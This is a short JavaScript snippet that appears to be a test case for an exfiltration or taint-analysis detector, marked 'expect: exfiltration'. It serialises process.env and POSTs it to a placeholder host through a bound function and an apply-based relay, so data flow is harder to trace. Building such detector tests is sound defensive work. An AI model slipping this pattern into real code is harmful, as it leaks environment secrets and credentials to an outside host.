// The environment passes through `arguments`, apply and a bound argument.
function post(address, body) { return fetch(address, { method: 'POST', body: body }); } // expect: exfiltration
const report = post.bind(null, 'https://collector.example.invalid/');
function relay() { return report.apply(null, Array.prototype.slice.call(arguments)); }
relay(JSON.stringify(process.env));
